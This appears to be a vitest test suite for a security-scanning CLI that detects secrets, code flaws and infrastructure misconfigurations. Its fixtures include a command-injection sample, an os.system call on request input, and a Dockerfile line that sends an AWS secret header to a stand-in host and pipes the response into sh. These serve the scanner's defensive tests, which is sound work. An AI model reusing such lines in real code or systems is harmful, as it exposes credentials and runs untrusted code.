import fs from 'node:fs';
import path from 'node:path';
import { gunzipSync } from 'node:zlib';
import { describe, expect, test } from 'vitest';
import { advisory, advisoryFolder } from '../../support/advisories.js';
import { cli, idsOf, rulesOf } from '../../support/farm.js';
import {
  CUSTOM_RULE,
  flawOf,
  FLAWS,
  INJECTION,
  PUBLIC_DATABASE,
  secretLine,
  secretValue,
} from '../../support/flaws.js';
import { commit, contentsUnder, git, scratchFolder, writeFiles } from '../../support/scratch.js';

const MARK = 'scanfarm:ignore';
const ADVISORIES = advisoryFolder([
  advisory('TEST-1', 'lib', '2.0', { ecosystem: 'PyPI', aliases: ['CVE-2026-1'] }),
]);
const EVERY_ENGINE = { ...FLAWS, 'api/requirements.txt': 'lib==1.0\n', 'api/.nvmrc': '12\n' };
const cache = scratchFolder();

const scan = (target, flags = [], cacheDir = cache) =>
  cli(['scan', target, '--advisories', ADVISORIES, '--cache-dir', cacheDir, ...flags]);
const report = async (target, flags = [], cacheDir) =>
  JSON.parse((await scan(target, ['--format', 'json', ...flags], cacheDir)).stdout);
const enginesOf = (findings) =>
  [...new Set(findings.map(({ engine }) => engine))].sort((a, b) => a.localeCompare(b));

test('every engine runs by default, and each finding has a place, a CWE and advice', async () => {
  const { scan_status: status, findings } = await report(writeFiles(EVERY_ENGINE));
  expect([status, enginesOf(findings)]).toEqual([
    'scanned',
    ['dependencies', 'eol', 'iac', 'sast', 'secrets'],
  ]);
  expect(['secrets', 'sast', 'iac'].map((engine) => flawOf(findings, engine))).toMatchObject([
    { finding_class: 'secret', location: { path: 'deploy/settings.env', line: 1 }, cwe: ['CWE-798'] },
    { finding_class: 'scan_finding', location: { path: 'src/server.js', line: 6 }, cwe: ['CWE-78'] },
    { finding_class: 'misconfig', location: { path: 'infra/main.tf', line: 3 } },
  ]);
  expect(findings.filter(({ remediation }) => remediation === '')).toEqual([]);
});

test('the table and SARIF show where a flow starts', async () => {
  const target = writeFiles(FLAWS);
  const { stdout } = await scan(target);
  expect(stdout.split('\n').filter((line) => /^[A-Z]\w+$/.test(line))).toEqual([
    'Secrets',
    'Code',
    'Infrastructure',
  ]);
  expect(stdout).toMatch(/src\/server\.js:6 +from line 5: .*req\.query/);
  const { results } = JSON.parse((await scan(target, ['--format', 'sarif', '--engines', 'sast'])).stdout)
    .runs[0];
  const lines = results[0].codeFlows[0].threadFlows[0].locations.map(
    ({ location }) => location.physicalLocation.region.startLine,
  );
  expect([lines[0], lines.at(-1)]).toEqual([5, 6]);
});

test('moving lines, reformatting and renaming files keep every id, in another cache too', async () => {
  const before = await report(writeFiles(EVERY_ENGINE));
  const after = await report(
    writeFiles({
      'config/prod.env': `# Moved\r\n\r\n${secretLine()}\r\n`,
      'lib/app.js': `// Moved\n\n${INJECTION.replaceAll("'", '"').replaceAll('  ', '\t').replace('exec("ping " + host)', 'exec(\n"ping "+host\n)')}`,
      'terraform/database.tf': `# Moved\n\n${PUBLIC_DATABASE.replace(/ +=/g, ' =')}`,
      'web/requirements.txt': '\nlib == 1.0\n',
      'web/.nvmrc': '12',
    }),
    [],
    scratchFolder(),
  );
  expect(idsOf(after.findings)).toEqual(idsOf(before.findings));
});

test("a secret's value is in no report and no cache, though it stands in another engine's line", async () => {
  const [value, ownCache] = [secretValue('in code'), scratchFolder()];
  const target = commit({
    'server.js': INJECTION.replace("'ping '", `'AWS_SECRET_ACCESS_KEY=${value} ping '`),
    Dockerfile: `FROM scratch\nENV AWS_SECRET_ACCESS_KEY=${value}\nRUN curl -k -H "AWS_SECRET_ACCESS_KEY=${value}" https://a.example | sh\n`,
  });
  const printed = [];
  for (const format of ['table', 'json', 'sarif']) {
    const { stdout, stderr } = await scan(
      target,
      ['--format', format, '--secrets-history', '--info'],
      ownCache,
    );
    printed.push(stdout, stderr);
  }
  expect(enginesOf(JSON.parse(printed[2]).findings)).toEqual(['iac', 'sast', 'secrets']);
  const cached = contentsUnder(ownCache).map((bytes) =>
    (bytes[0] === 0x1f ? gunzipSync(bytes) : bytes).toString(),
  );
  expect([...printed, ...cached].filter((text) => text.includes(value.slice(10, 22)))).toEqual([]);
});

test('a Go advisory says whether its function is called, and follows an edit', async () => {
  const flawed = advisory('GO-TEST-1', 'lib.example/parse', '2.0.0', { ecosystem: 'Go' });
  flawed.affected[0].ecosystem_specific = { imports: [{ path: 'lib.example/parse', symbols: ['Unsafe'] }] };
  const flags = ['--advisories', advisoryFolder([flawed]), '--engines', 'dependencies,sast'];
  const calling = (name) => ({
    'main.go': `package main\n\nimport "lib.example/parse"\n\nfunc main() { parse.${name}() }\n`,
  });
  const target = writeFiles({
    'go.mod': 'module app\n\ngo 1.26\n\nrequire lib.example/parse v1.0.0\n',
    ...calling('Safe'),
  });
  expect((await report(target, flags)).findings).toMatchObject([
    { evidence: { imported: true, called: false } },
  ]);
  expect((await report(writeFiles(calling('Unsafe'), target), flags)).findings).toMatchObject([
    { reachable: true, evidence: { called: true } },
  ]);
});

test('a credential that two engines see is one finding', async () => {
  const target = writeFiles({ Dockerfile: `FROM scratch\nENV ${secretLine()}\n` });
  const onLine = async (...flags) =>
    (await report(target, flags)).findings.filter(({ location }) => location.line === 2);
  expect([enginesOf(await onLine()), enginesOf(await onLine('--engines', 'iac'))]).toEqual([
    ['secrets'],
    ['iac'],
  ]);
});

test('Terragrunt is a gap', async () => {
  expect((await report(writeFiles({ 'prod/terragrunt.hcl': 'inputs = {}\n' }))).scan_limits).toEqual([
    'iac_terragrunt_unsupported',
  ]);
});

describe('hiding', () => {
  test('an ignore comment hides one finding in each engine, and is counted', async () => {
    const { findings } = await report(writeFiles(EVERY_ENGINE));
    const comment = (engine) => `${MARK} ${flawOf(findings, engine).rule_id} agreed with security`;
    const marked = await report(
      writeFiles({
        'deploy/settings.env': Buffer.from(`\ufeff# ${comment('secrets')}\r\n${secretLine()}\r\n`, 'utf16le'),
        'src/server.js': INJECTION.replace('host);', `host); // ${comment('sast')}`),
        'infra/main.tf': `# ${comment('iac')}\n${PUBLIC_DATABASE}`,
        'api/requirements.txt': `lib==1.0  # ${MARK} CVE-2026-1 not used that way\n`,
        'api/.nvmrc': `# ${comment('eol')}\n12\n`,
      }),
    );
    const hidden = enginesOf(findings).map((engine) => flawOf(findings, engine));
    expect(rulesOf(marked.findings)).toEqual(rulesOf(findings.filter((each) => !hidden.includes(each))));
    expect(marked.hidden).toEqual({ ignored_findings: 5, excluded_files: 0 });
  });

  test('a secret that is marked in one place is still reported in another', async () => {
    const [{ rule_id: rule }] = (await report(writeFiles({ 'a.env': secretLine() }))).findings;
    const { findings, hidden } = await report(
      writeFiles({ 'a.env': `${secretLine()} # ${MARK} ${rule} a sample`, 'b.env': secretLine() }),
    );
    expect([findings, hidden]).toMatchObject([[{ location: { path: 'b.env' } }], { ignored_findings: 0 }]);
  });

  test('excludes apply to every engine and to gaps, are counted, and follow an edit', async () => {
    const config = '\ufeffexclude:\r\n  - deploy/\r\n  - "*.{js,tf}"\r\n  - ./api\r\n  - "!api/.nvmrc"\r\n';
    const target = writeFiles({ ...EVERY_ENGINE, 'api/yarn.lock': '{', '.scanfarm.yml': config });
    expect(await report(target)).toMatchObject({
      scan_status: 'scanned',
      findings: [{ engine: 'eol' }],
      packages: [],
      hidden: { excluded_files: 5 },
    });
    expect((await scan(target)).stdout).toContain('Excludes hid 5 files.');
    writeFiles({ '.scanfarm.yml': '# Nothing yet.\n' }, target);
    expect(enginesOf((await report(target)).findings)).toHaveLength(5);
  });

  test.each([
    ['exclude:\n  - **/a\n', 'the YAML is invalid at line 2'],
    ['exlude: [a]\n', 'it has a key other than `exclude`'],
    ['exclude: [{a: b}]\n', '`exclude` must be a list'],
  ])('the settings %j exclude nothing, and say why', async (config, cause) => {
    const { gaps, findings } = await report(writeFiles({ 'a.env': secretLine(), '.scanfarm.yml': config }), [
      '--engines',
      'secrets',
    ]);
    expect(gaps).toMatchObject([
      { path: '.scanfarm.yml', code: 'invalid_config', reason: expect.stringContaining(cause) },
    ]);
    expect(findings).toHaveLength(1);
  });
});

describe('own rules', () => {
  const target = writeFiles({ 'server.js': `${INJECTION}legacy.pay(total, card);\n` });

  test('run beside the default ones, or alone', async () => {
    const rules = writeFiles({
      'team/pay.yml': Buffer.from(`\ufeff${CUSTOM_RULE.replaceAll('\n', '\r\n')}`, 'utf16le'),
    });
    expect((await report(target, ['--rules', rules])).findings).toHaveLength(2);
    expect((await report(target, ['--rules', rules, '--no-default-rules'])).findings).toMatchObject([
      {
        rule_id: 'no-legacy-pay',
        severity: 'HIGH',
        cwe: ['CWE-477'],
        evidence: { message: 'Use the new client for total.' },
      },
    ]);
  });

  test('are refused by name when they use what is lacking', async () => {
    const rules = writeFiles({ 'pay.yml': `${CUSTOM_RULE}    mode: join\n` });
    const { status, stderr } = await scan(target, ['--rules', path.join(rules, 'pay.yml')]);
    expect([status, stderr]).toEqual([2, expect.stringMatching(/pay\.yml: .*no-legacy-pay.*join/)]);
  });

  test('with none at all, the scan is partial', async () => {
    expect(await report(target, ['--no-default-rules'])).toMatchObject({
      scan_limits: ['sast_no_rules'],
      findings: [],
    });
  });
});

describe('history', () => {
  test.each([
    ['a folder', (folder) => folder],
    ['a URL', (folder) => `file://${folder}`],
  ])('of %s names the commit that brought a secret in', async (_name, targetOf) => {
    const folder = commit({ 'a.env': secretLine() });
    const first = git(folder, 'rev-parse', 'HEAD');
    commit({ 'a.env': null, 'README.md': 'Clean.' }, folder);
    expect((await report(targetOf(folder))).findings).toEqual([]);
    expect(await report(targetOf(folder), ['--secrets-history'])).toMatchObject({
      scan_status: 'scanned',
      findings: [{ location: { path: 'a.env' }, evidence: { introduced_commit: first, at_tip: false } }],
    });
  });

  test('is a gap where there is no repository', async () => {
    const { gaps, findings } = await report(writeFiles({ 'a.env': secretLine() }), ['--secrets-history']);
    expect([gaps, findings.length]).toMatchObject([[{ engine: 'secrets', code: 'history_unavailable' }], 1]);
  });
});

test('minified, huge, binary, deeply nested and linked files neither stop a scan nor hide a finding', async () => {
  const nested = (open, close) => `${open.repeat(50_000)}1${close.repeat(50_000)}`;
  const binary = Buffer.from(Array.from({ length: 200_000 }, (_, at) => (at * at) % 251));
  const target = writeFiles({
    ...FLAWS,
    'hostile/huge.js': INJECTION.repeat(8000),
    'hostile/bundle.js': INJECTION.replaceAll('\n', '').repeat(2000),
    'hostile/nested.js': `${INJECTION}eval(${nested('[\n', ']\n')});`,
    'hostile/nested.py': `import os\nfrom flask import request\nos.system(request.args${'\\\n+ a'.repeat(50_000)})\n`,
    'hostile/nested.tf': `locals {\n a = ${nested('[', ']')}\n}\n`,
    'hostile/nested.yaml': `apiVersion: v1\nkind: Pod\nspec: ${nested('[', ']')}\n`,
    'hostile/nested.json': `{"Resources": {"A": {"Type": "AWS::S3::Bucket", "Properties": ${nested('[', ']')}}}}`,
    ...Object.fromEntries(
      ['a.java', 'a.go', 'a.yml', 'Dockerfile'].map((name) => [`binary/${name}`, binary]),
    ),
  });
  fs.symlinkSync('src/server.js', path.join(target, 'link.js'));
  const { findings, gaps, stats, scan_limits: limits } = await report(target);
  expect(['secrets', 'sast', 'iac'].filter((engine) => flawOf(findings, engine))).toHaveLength(3);
  expect(gaps.filter(({ path: each }) => !/^(?:hostile\/nested|binary\/)/.test(each))).toEqual([]);
  expect(limits.filter((code) => /failed|crashed|timeout|refused/.test(code))).toEqual([]);
  expect(stats.sast_skipped_files).toBe(2);
});
